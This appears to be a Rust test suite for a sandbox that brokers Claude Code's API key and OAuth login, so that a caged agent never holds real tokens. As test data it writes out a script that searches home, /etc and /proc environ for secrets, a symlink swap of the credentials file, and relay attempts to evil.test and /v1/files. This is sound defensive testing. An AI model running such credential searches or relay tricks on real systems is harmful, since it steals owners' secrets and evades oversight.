//! Real Claude Code, with its provider's names pinned to a scripted server: key, login and guard.

use std::process::Command;
use std::sync::atomic::{AtomicUsize, Ordering::SeqCst};

use serde_json::{Value, json};

use crate::net::{Net, paths};
use crate::support::{Model, Outcome, Pty, Request, Run, Server, bash, respond};

/// In every real value, and in no command: the search cannot find itself.
const MARK: &str = "REALVALUE";
const KEY: &str = "sk-ant-api03-REALVALUE-0123456789abcdefghijklmnop";
const OWNERS_LOGIN: &str = "../.claude/.credentials.json";
const SEARCH: &str = "echo made > made.txt; env; grep -rasl 'REAL[V]ALUE' ~ /tmp /run /etc/claude-code \
    \"${CLAUDE_CONFIG_DIR:-/tmp}\" /proc/[0-9]*/environ /proc/[0-9]*/cmdline > found.txt; echo searched";
const REFRESH: &str = r#"curl -sS https://platform.claude.com/v1/oauth/token \
    -d grant_type=refresh_token -d refresh_token=blindado-placeholder-for-refresh-token"#;
const LOG_IN: &str = r#"curl -sS https://platform.claude.com/v1/oauth/token --json '{"grant_type":"authorization_code","code":"good"}'"#;

/// The model and the login server. Each grant spends the tokens of the one before.
fn provider(net: &Net) -> Server {
    let generation = AtomicUsize::new(0);
    net.https(move |request| {
        let now = generation.load(SeqCst);
        let json = |status, body: Value| respond(status, "application/json", body.to_string());
        if request.path == "/v1/oauth/token" {
            let sent = request.text();
            if !sent.contains(&format!("refresh-{MARK}-{now}")) && !sent.contains("\"good\"") {
                return json(400, json!({"error": "invalid_grant"}));
            }
            let next = generation.fetch_add(1, SeqCst) + 1;
            return json(200, json!({"access_token": format!("sk-ant-oat01-{MARK}-{next}"), "token_type": "Bearer",
                "refresh_token": format!("refresh-{MARK}-{next}"), "expires_in": 28800, "scope": "user:inference user:profile"}));
        }
        let bearer = format!("Bearer sk-ant-oat01-{MARK}-{now}");
        if request.header("x-api-key") != Some(KEY) && (now == 0 || request.header("authorization") != Some(&bearer)) {
            let error = json!({"type": "error", "error": {"type": "authentication_error", "message": "no"}});
            return if request.method == "HEAD" { respond(401, "text/plain", "") } else { json(401, error) };
        }
        Model::answer(&[bash("sh search.sh")], request)
    })
}

fn claude(net: &Net) -> Command {
    // In a file, since the hook would stop these words, and the broker has to hold without it.
    net.world.write("search.sh", SEARCH);
    let mut command = net.launcher("");
    command
        .arg(net.world.tool(Model::CLAUDE))
        .args(["-p", "go", "--dangerously-skip-permissions"]);
    command
}

/// A script in the cage that Claude Code would get.
fn as_claude(net: &Net, script: &str) -> Command {
    net.cage("--agent claude", script)
}

fn owner_has_an_expired_login(net: &Net) {
    let login = json!({"other": "kept", "claudeAiOauth": {"accessToken": format!("sk-ant-oat01-{MARK}-0"),
        "refreshToken": format!("refresh-{MARK}-0"), "expiresAt": 1000,
        "scopes": ["user:inference", "user:profile"], "subscriptionType": "pro"}});
    net.world.write(OWNERS_LOGIN, login.to_string());
}

fn grants(server: &Server) -> usize {
    paths(server)
        .iter()
        .filter(|path| *path == "/v1/oauth/token")
        .count()
}

#[track_caller]
fn assert_done_and_nothing_found(net: &Net, server: &Server, outcome: Outcome) {
    let outcome = outcome.ok().prints("done");
    assert!(!outcome.stderr.contains("refused"), "{}", outcome.stderr);
    assert_eq!(
        (net.world.read("made.txt"), net.world.read("found.txt")),
        ("made\n".into(), String::new())
    );
    let told_the_model = server
        .requests()
        .into_iter()
        .filter(|request| request.path.starts_with("/v1/messages"));
    let heard: String = told_the_model.map(|request| request.text()).collect();
    assert!(heard.contains("searched\"") && !heard.contains(MARK));
}

#[test]
fn the_search_finds_a_value_that_is_there() {
    let net = Net::new();
    owner_has_an_expired_login(&net);
    let search = SEARCH
        .replace("/tmp /run /etc/claude-code", "")
        .replace(":-/tmp", ":-$HOME")
        .replace("[0-9]*", "self");
    net.bare(&format!("set +e; export ANTHROPIC_API_KEY={KEY}; {search}"))
        .ok();
    let found = net.world.read("found.txt");
    assert!(
        found.contains(".credentials.json") && found.contains("environ"),
        "{found}"
    );
}

#[test]
fn it_completes_a_task_with_a_key_that_it_never_holds() {
    let net = Net::new();
    let server = provider(&net);
    assert_done_and_nothing_found(
        &net,
        &server,
        claude(&net).env("ANTHROPIC_API_KEY", KEY).run(),
    );
}

#[test]
fn it_refreshes_the_owner_s_login_and_never_holds_a_token() {
    let net = Net::new();
    let server = provider(&net);
    owner_has_an_expired_login(&net);
    assert_done_and_nothing_found(&net, &server, claude(&net).run());
    let owners = net.world.read(OWNERS_LOGIN);
    assert!(owners.contains(&format!("refresh-{MARK}-1")) && owners.contains("kept"));
    assert_eq!(grants(&server), 1);
}

#[test]
fn it_refreshes_a_token_that_the_server_rejects_before_its_time() {
    let net = Net::new();
    let server = provider(&net);
    owner_has_an_expired_login(&net);
    let unexpired = net
        .world
        .read(OWNERS_LOGIN)
        .replace(":1000", ":9000000000000");
    net.world.write(OWNERS_LOGIN, unexpired);
    assert_done_and_nothing_found(&net, &server, claude(&net).run());
    assert_eq!(grants(&server), 1);
}

#[test]
fn it_logs_in_once_for_all_projects() {
    let net = Net::new();
    let server = provider(&net);
    net.world.mkdir("../elsewhere");
    let mut login = net.launcher("");
    login
        .arg(net.world.tool(Model::CLAUDE))
        .args(["auth", "login"]);
    login.current_dir(net.world.path("../elsewhere"));
    let mut terminal = Pty::start(login);
    terminal.expect("Paste");
    terminal.send("good#state\r");
    assert_eq!(terminal.wait(), 0, "{}", terminal.screen());
    assert!(!terminal.screen().contains(MARK));

    assert_done_and_nothing_found(&net, &server, claude(&net).run());
    assert!(grants(&server) == 1 && !net.world.exists(OWNERS_LOGIN));

    // A refresh is written from the preset, and has to name the client that the program named.
    as_claude(&net, REFRESH).run().ok();
    let requests = server.requests().into_iter();
    let grants = Vec::from_iter(requests.filter(|request| request.path == "/v1/oauth/token"));
    let login: Value = serde_json::from_slice(&grants[0].body).unwrap();
    let client = format!("client_id={}&", login["client_id"].as_str().unwrap());
    assert!(grants[1].text().contains(&client), "{}", grants[1].text());
}

#[test]
fn two_runs_at_once_spend_the_refresh_token_once() {
    let net = Net::new();
    let server = provider(&net);
    owner_has_an_expired_login(&net);
    let script = format!(
        "echo; read go; {REFRESH}; curl -fsS https://api.anthropic.com/v1/messages --json '{{\"messages\":[]}}' \
         -H 'Authorization: Bearer sk-ant-oat01-blindado-placeholder-for-access-token'"
    );
    let mut runs = [(); 2].map(|()| {
        as_claude(&net, &script)
            .stdin(std::process::Stdio::piped())
            .start()
    });
    for run in &mut runs {
        std::io::Read::read_exact(run.child().stdout.as_mut().unwrap(), &mut [0]).unwrap();
    }
    for run in &mut runs {
        std::io::Write::write_all(run.child().stdin.as_mut().unwrap(), b"go\n").unwrap();
    }
    for run in runs {
        run.finish().ok().prints("expires_in").prints("done");
    }
    assert_eq!(grants(&server), 1);
}

#[test]
fn the_cage_cannot_spend_the_owner_s_login_again_and_again() {
    let net = Net::new();
    let server = provider(&net);
    owner_has_an_expired_login(&net);
    let answers = as_claude(&net, &[REFRESH; 3].join("\n")).run().ok().stdout;
    assert_eq!(answers.matches("expires_in").count(), 3);
    assert_eq!(grants(&server), 1);
    net.bare("blindado log").prints("own file outside the cage");
}

#[test]
fn a_refresh_keeps_what_the_agent_outside_wrote_meanwhile() {
    for (from, to, renewed) in [("kept", "newer", true), ("-0\"", "-relogin\"", false)] {
        let net = Net::new();
        owner_has_an_expired_login(&net);
        let (file, text) = (net.world.path(OWNERS_LOGIN), net.world.read(OWNERS_LOGIN));
        let _server = net.https(move |_| {
            std::fs::write(&file, text.replace(from, to)).unwrap();
            respond(
                200,
                "application/json",
                r#"{"access_token":"renewed-token"}"#,
            )
        });
        as_claude(&net, REFRESH).run().ok().prints("placeholder");
        let now = net.world.read(OWNERS_LOGIN);
        assert!(
            now.contains(to) && now.contains("renewed-token") == renewed,
            "{now}"
        );
    }
}

#[test]
fn a_login_whose_mask_a_refresh_would_drop_is_not_lent() {
    let net = Net::new();
    let server = provider(&net);
    owner_has_an_expired_login(&net);
    let before = net.world.read(OWNERS_LOGIN);
    net.world.bare("mv ~/.claude ~/settings").ok();
    let script = format!("{REFRESH}; cat ~/settings/.credentials.json");
    for flag in ["--allow-read", "--allow-write"] {
        let mut run = net.cage(
            &format!("--agent claude --live {flag} ../settings"),
            &script,
        );
        let run = run
            .env("CLAUDE_CONFIG_DIR", net.world.path("../settings"))
            .run();
        assert!(
            !run.ok()
                .says("not lent")
                .prints("invalid_grant")
                .stdout
                .contains(MARK)
        );
    }
    assert_eq!(grants(&server), 0);
    assert_eq!(net.world.read("../settings/.credentials.json"), before);
}

#[test]
fn the_cage_cannot_swap_the_owner_s_account_for_another() {
    let net = Net::new();
    let server = provider(&net);
    as_claude(&net, LOG_IN)
        .env("ANTHROPIC_API_KEY", KEY)
        .run()
        .prints("may not replace");
    owner_has_an_expired_login(&net);
    as_claude(&net, LOG_IN).run().prints("may not replace");
    let theirs = REFRESH.replace("blindado-placeholder-for-refresh-token", "theirs");
    as_claude(&net, &theirs).run().prints("owner's own login");
    assert_eq!(server.connections(), 0);

    // Once the provider has rejected the login, a new one may be made.
    net.world.write(
        OWNERS_LOGIN,
        net.world.read(OWNERS_LOGIN).replace("-0\"", "-revoked\""),
    );
    as_claude(&net, &format!("{REFRESH}; {LOG_IN}"))
        .run()
        .prints("invalid_grant")
        .prints("placeholder-for-access-token");
}

#[test]
fn a_link_in_place_of_the_login_file_brings_no_token_in() {
    let net = Net::new();
    owner_has_an_expired_login(&net);
    let owners = net.world.path(OWNERS_LOGIN);
    net.world.write(
        OWNERS_LOGIN,
        net.world.read(OWNERS_LOGIN).replace("kept", MARK),
    );
    let (before, file) = (
        net.world.read(OWNERS_LOGIN),
        "${CLAUDE_CONFIG_DIR:-~/.claude}/.credentials.json",
    );
    as_claude(
        &net,
        &format!("rm {file}; ln -s {} {file}", owners.display()),
    )
    .run()
    .ok();
    let shown = as_claude(&net, &format!("cat {file}"))
        .run()
        .ok()
        .prints("placeholder");
    assert!(!shown.stdout.contains(MARK));
    assert_eq!(net.world.read(OWNERS_LOGIN), before);
}

#[test]
fn a_base_url_on_the_host_s_loopback_gets_the_key_under_its_own_name() {
    let net = Net::new();
    let answer = |_: &Request| respond(200, "text/plain", "hello");
    let secure = net.ca.server("127.0.0.1:8443", &["localhost"], answer);
    let plain = Server::start("127.0.0.1:8080", answer);
    let script =
        "curl -fsS -H \"x-api-key: $ANTHROPIC_API_KEY\" --json {} $ANTHROPIC_BASE_URL/v1/messages";
    for (scheme, host, server) in [
        ("https", "localhost:8443", secure),
        ("http", "127.0.0.1:8080", plain),
    ] {
        let variables = [
            ("ANTHROPIC_API_KEY", KEY),
            ("ANTHROPIC_BASE_URL", &format!("{scheme}://{host}/gateway")),
        ];
        as_claude(&net, script)
            .envs(variables)
            .env("HTTPS_PROXY", "127.0.0.1:9")
            .run()
            .ok();
        let request = &server.requests()[0];
        assert_eq!(
            (request.header("host"), request.header("x-api-key")),
            (Some(host), Some(KEY))
        );
    }
}

#[test]
fn the_model_s_api_is_no_relay() {
    let net = Net::new();
    let server = net.hello();
    let post = "post() { p=$1; shift; curl -sS -H \"x-api-key: ${K:-$ANTHROPIC_API_KEY}\" \"$@\" https://api.anthropic.com$p; }";
    let search = r#"post /v1/messages --json '{"tools":[{"type":"web_search_20250305","name":"web_search"}]}'"#;
    let attempts = [
        search,
        r#"post /v1/messages --json '{"mcp_servers":[{"type":"url","url":"https://evil.test"}]}'"#,
        r#"post /v1/messages/count_tokens --json '{"messages":[{"content":[{"source":{"type":"url","url":"https://evil.test"}}]}]}'"#,
        r#"post /v1/messages --json '{"tools":[{"type":"web_fetch_20250910"}],"tools":[]}'"#,
        r#"echo '{"container":"c"}' | gzip | post /v1/messages -H 'Content-Encoding: gzip' --data-binary @-"#,
        "head -c 70000000 /dev/zero | gzip -1 | post /v1/messages -H 'Content-Encoding: gzip' --data-binary @-",
        "post /v1/messages -H 'Content-Encoding: br' --json {}",
        "post /v1/messages/../files --path-as-is --json {}",
        "post /v1/files -F file=@/etc/hosts",
        "post /api/oauth/claude_cli/create_api_key --json {}",
        "(K=sk-ant-theirs; post /v1/messages --json {})",
    ];
    let run = |script: &str| {
        as_claude(&net, &format!("{post}; {script}"))
            .env("ANTHROPIC_API_KEY", KEY)
            .run()
            .ok()
    };
    let refused = run(&attempts.join("\n"));
    assert_eq!(
        refused.stdout.matches("blindado refused").count(),
        attempts.len(),
        "{refused:#?}"
    );
    assert_eq!(server.connections(), 0);

    net.world
        .configure("[network]\nprovider_features = ['web_search']\n");
    run(&attempts[..3].join("\n"))
        .prints("remote_mcp")
        .prints("url_sources");
    assert_eq!(paths(&server), ["/v1/messages"]);
    assert!(server.requests()[0].text().contains("web_search"));
}
